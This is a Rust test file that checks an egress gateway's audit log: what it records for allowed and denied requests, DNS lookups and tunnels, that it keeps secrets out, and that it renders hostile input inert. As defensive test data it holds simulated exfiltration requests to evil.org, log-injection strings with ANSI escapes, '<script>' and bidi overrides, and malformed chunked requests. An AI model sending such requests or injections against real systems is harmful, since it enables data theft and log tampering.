//! A1 to A3: the record of what happened. The harness checks the common fields of every event that a test reads.

use hickory_proto::rr::RecordType;
use tollkeep_conformance::{PROXY, SECRET, Version, Way, Wire, eventually, grant, isolated, network::PUBLIC, request};

use crate::common::{BROKERED, OPEN};

const KEYS: &str = "
    allow:
      - {id: api, host: api.example.com, secret: github}
      - {id: database, host: db.example.com, port: 5432, tunnel: tcp}
    deny:
      - {id: no-deletes, host: api.example.com, methods: [DELETE]}";

#[test]
fn a1_each_request_is_one_event_that_says_who_where_why_and_what() {
    isolated(|world| {
        let mut gateway = world.serve(KEYS);
        let sandbox = gateway.sandbox();
        sandbox.send(request("POST api.example.com/issues?page=2").with_token().body("12345")).ok();
        let denial = sandbox.send("DELETE api.example.com/repo").denied("denied_by_rule");
        gateway.via(Way::Transparent).speaking(Version::Http2).send("GET evil.org/loot").denied("no_rule");
        assert!(gateway.reload(OPEN));
        sandbox.send("GET evil.org/later").denied("no_rule");
        gateway.stop();

        assert_eq!(gateway.audit.decisions().len(), 4, "{}", gateway.audit.text());
        let event = |path| gateway.audit.find(&[("class_uid", "4002"), ("http_request.url.path", path)]);
        event("/issues").has(&[
            ("unmapped.sandbox", "proxied"),
            ("policy.name", "task"),
            ("policy.version", "1"),
            ("firewall_rule.name", "api"),
            ("action_id", "1"),
            ("activity_id", "6"),
            ("dst_endpoint.hostname", "api.example.com"),
            ("dst_endpoint.ip", PUBLIC),
            ("dst_endpoint.port", "443"),
            ("http_request.http_method", "POST"),
            ("http_request.url.scheme", "https"),
            ("http_response.code", "200"),
            ("traffic.bytes_out", "5"),
            ("traffic.bytes_in", "2"),
            ("unmapped.secrets", r#"["github"]"#),
        ]);
        event("/repo").has(&[
            ("action_id", "2"),
            ("status_code", "denied_by_rule"),
            ("firewall_rule.name", "no-deletes"),
            ("metadata.uid", denial.json()["request_id"].as_str().unwrap()),
        ]);
        event("/loot").has(&[
            ("unmapped.sandbox", "direct"),
            ("dst_endpoint.hostname", "evil.org"),
            ("status_code", "no_rule"),
        ]);
        event("/later").has(&[("policy.version", "2")]);
    });
}

#[test]
fn a1_names_tunnels_and_parse_refusals_are_events_too() {
    isolated(|world| {
        world.upstream.greet_on(5432);
        let mut gateway = world.serve(KEYS);
        let sandbox = gateway.sandbox();
        gateway.via(Way::Transparent).resolve("evil.org");
        assert_eq!(sandbox.dial("db.example.com", 5432).read_to_end(), b"hello");
        let ungranted = sandbox.dial("db.example.com", 22);
        ungranted.send(b"\0\0\0\x08binary");
        ungranted.read_to_end();
        let unparsable = sandbox.wire("api.example.com");
        unparsable.send("GET / HTTP/1.1\r\nhost: api.example.com\r\nno colon\r\n\r\n");
        assert_eq!(unparsable.reply().status, 400);
        let bad_target = Wire::connect(PROXY);
        bad_target.send("CONNECT a..b:443 HTTP/1.1\r\nhost: a..b:443\r\n\r\n");
        assert_eq!(bad_target.reply().status, 400);
        drop((ungranted, unparsable, bad_target));
        gateway.stop();

        let audit = &gateway.audit;
        assert_eq!(audit.decisions().len(), 5, "{}", audit.text());
        audit.find(&[("class_uid", "4003")]).has(&[
            ("query.hostname", "evil.org"),
            ("query.type", "A"),
            ("action_id", "2"),
        ]);
        audit.find(&[("class_uid", "4001"), ("dst_endpoint.port", "5432")]).has(&[
            ("action_id", "1"),
            ("firewall_rule.name", "database"),
            ("dst_endpoint.ip", PUBLIC),
        ]);
        audit.find(&[("class_uid", "4001"), ("dst_endpoint.port", "22")]).has(&[("action_id", "2")]);
        assert_eq!(audit.matching(&[("status_code", "ambiguous_request"), ("action_id", "2")]).len(), 2);
        audit.find(&[("status_code", "ambiguous_request"), ("dst_endpoint.hostname", "api.example.com")]);
    });
}

#[test]
fn a1_a_malformed_plain_request_is_recorded_with_the_host_that_it_named() {
    isolated(|world| {
        let mut gateway = world.serve(KEYS);
        for target in ["/a/../b", "/fragment#x"] {
            let wire = Wire::connect(PROXY);
            wire.send(format!("GET http://evil.org:8080{target} HTTP/1.1\r\nhost: evil.org:8080\r\n\r\n"));
            assert_eq!(wire.reply().status, 400);
        }
        gateway.stop();
        let named = [("action_id", "2"), ("dst_endpoint.hostname", "evil.org"), ("dst_endpoint.port", "8080")];
        assert_eq!(gateway.audit.matching(&named).len(), 2, "{}", gateway.audit.text());
    });
}

#[test]
fn a1_a_request_is_on_record_though_its_client_walks_away() {
    isolated(|world| {
        world.upstream.on("/mute", |exchange| drop(exchange.wire().read_to_end()));
        let gateway = world.serve(KEYS);
        for (index, version) in Version::ALL.into_iter().enumerate() {
            let call = gateway.sandbox().speaking(version).start(request("POST api.example.com/mute").with_token());
            eventually("the request to arrive", || world.upstream.requests().get(index).map(drop));
            drop(call);
            eventually("its event", || {
                gateway.audit.matching(&[("class_uid", "4002"), ("action_id", "1")]).get(index).map(drop)
            });
        }
    });
}

#[test]
fn a1_a_client_that_rejects_the_ca_is_recorded_with_the_remedy() {
    isolated(|world| {
        let gateway = world.serve(KEYS);
        let pinning = world.upstream.roots().config(Version::Http1);
        assert!(gateway.sandbox().dial("api.example.com", 443).start_tls("api.example.com", pinning).is_err());
        let event = gateway
            .audit
            .find(&[("status_code", "certificate_rejected"), ("dst_endpoint.hostname", "api.example.com")]);
        assert!(format!("{event:?}").contains("tunnel: tls"), "{event:?}");
    });
}

#[test]
fn a2_no_secret_query_value_or_body_is_recorded() {
    let setup = grant(BROKERED).github("slots: ['header:authorization', 'query:key', 'path:/bot{secret}/']");
    isolated(|world| {
        world.upstream.on("/garbled", |exchange| {
            exchange.wire().send(format!("{SECRET} is no status line\r\n\r\n"));
        });
        world.upstream.on("/coded", |exchange| exchange.reply(200, &[&format!("content-encoding: {SECRET}")], "?"));
        world.upstream.on("/moved", |exchange| {
            exchange.reply(302, &[&format!("location: https://evil.org/{SECRET}")], "PRIVATE")
        });
        let mut gateway = world.run(setup).start();
        let sandbox = gateway.sandbox();
        sandbox.send(request("POST api.example.com/bot$GH_TOKEN/send?key=$GH_TOKEN&page=PRIVATE").body("PRIVATE")).ok();
        sandbox.send(request("GET other.example.com/?X-Amz-Signature=PRIVATE").header("authorization: PRIVATE")).ok();
        sandbox.send(request("GET api.example.com/garbled?key=$GH_TOKEN")).denied("upstream_failed");
        sandbox.send(request("GET api.example.com/coded").with_token()).denied("reply_withheld");
        assert_eq!(sandbox.send(request("GET api.example.com/moved").with_token()).status, 302);
        sandbox.send(request("POST evil.org/?sig=PRIVATE").body("PRIVATE").header("cookie: PRIVATE")).denied("no_rule");
        sandbox
            .send(request("GET api.example.com/").header("authorization: Bearer PRIVATE"))
            .denied("foreign_credential");
        sandbox.send("GET api.example.com/?access_token=PRIVATE").denied("foreign_credential");
        sandbox.send("GET api.example.com/../?sig=PRIVATE").denied("ambiguous_request");

        // The harness looks for the secret itself, in these and in every other file.
        let (printed, log) = (gateway.stop().stderr, gateway.audit.text());
        assert!(log.contains("X-Amz-Signature") && printed.contains("evil.org"), "{log}\n{printed}");
        assert!(!log.contains("PRIVATE") && !printed.contains("PRIVATE"), "{log}\n{printed}");
    });
}

#[test]
fn a3_hostile_text_stays_inert_inside_one_record() {
    isolated(|world| {
        let mut gateway = world.run(BROKERED).start();
        let sandbox = gateway.sandbox();
        sandbox.lookup("line\nbreak\u{1b}[2J<b>.evil.org", RecordType::A);
        let huge = "a".repeat(30_000);
        let heads = [
            "GET /%0a%1b[2J\u{9b}2J\u{202e}\"} HTTP/1.1\r\nhost: evil.org".into(),
            "GET /<script>?<script>=1 HTTP/1.1\r\nhost: evil.org".into(),
            "GET / HTTP/1.1\r\nhost: <script>\u{9b}2J\u{202e}.evil.org".into(),
            b"GET /\xff\xfe HTTP/1.1\r\nhost: evil.org".to_vec(),
            b"GET / HTTP/1.1\r\nhost: evil.org\r\nconnection: upgrade\r\nupgrade: <script>\xff\xc2\x9b".to_vec(),
            format!("GET /{huge}?{huge}=1 HTTP/1.1\r\nhost: evil.org").into(),
            format!("{} / HTTP/1.1\r\nhost: evil.org", huge.to_uppercase()).into(),
        ];
        for head in &heads {
            let wire = sandbox.dial(PUBLIC, 80);
            wire.send([head, &b"\r\n\r\n"[..]].concat());
            assert!(matches!(wire.reply().status, 0 | 400..500));
        }
        let printed = gateway.stop().stderr;
        let events = gateway.audit.events();
        assert_eq!(gateway.audit.decisions().len(), 1 + heads.len(), "{events:#?}");

        let is_live = |c: char| c.is_control() || matches!(c, '\u{202e}' | '<' | '>');
        for event in &events {
            assert!(format!("{event:?}").len() < 16 * 1024, "a record was not cut");
            each_string(&event.0, &|text| assert!(!text.contains(is_live), "{text:?}"));
        }
        assert!(printed.len() < 32 * 1024 && !printed.contains(['\u{1b}', '\u{9b}', '\u{202e}']), "{printed:?}");
    });
}

fn each_string(value: &serde_json::Value, check: &impl Fn(&str)) {
    match value {
        serde_json::Value::String(text) => check(text),
        serde_json::Value::Array(items) => items.iter().for_each(|item| each_string(item, check)),
        serde_json::Value::Object(fields) => fields.values().for_each(|field| each_string(field, check)),
        _ => {}
    }
}

#[test]
fn a1_a_request_that_was_spoilt_on_its_way_is_not_recorded_as_blocked() {
    isolated(|world| {
        let arrived = tollkeep_conformance::Gate::default();
        let gate = arrived.clone();
        world.upstream.on("/act", move |exchange| {
            gate.open();
            exchange.read_body();
        });
        let gateway = world.serve(BROKERED);
        let wire = gateway.sandbox().wire("api.example.com");
        wire.send("DELETE /act HTTP/1.1\r\nhost: api.example.com\r\ntransfer-encoding: chunked\r\n\r\n2\r\nok\r\n");
        arrived.pass();
        wire.send("zz\r\n");
        wire.reply().denied("ambiguous_request");
        gateway.audit.find(&[("http_request.url.path", "/act")]).has(&[("action_id", "1"), ("status_id", "2")]);
    });
}

#[test]
fn a1_a_request_that_is_given_up_before_it_is_judged_is_not_recorded_as_allowed() {
    isolated(|world| {
        let mut gateway = world.serve(grant(OPEN).limits("requests: 1"));
        gateway.sandbox().send("GET api.example.com/judged").ok();
        let connection = gateway.sandbox().speaking(Version::Http2).open("evil.org");
        // Those beyond the burst wait for their turn.
        let calls: Vec<_> = (0..30).map(|_| connection.start("GET evil.org/never")).collect();
        gateway.audit.find(&[("status_code", "no_rule")]);
        drop(calls);
        let given_up = gateway.audit.find(&[("http_request.url.path", "/never"), ("status_code", "")]);
        given_up.has(&[("action_id", "2"), ("disposition_id", "2"), ("status_id", "2"), ("firewall_rule.name", "")]);
        drop(connection);
        gateway.stop();
        let allowed = gateway.audit.matching(&[("class_uid", "4002"), ("action_id", "1")]);
        assert_eq!(allowed.iter().map(|event| event.get("http_request.url.path")).collect::<Vec<_>>(), ["/judged"]);
    });
}
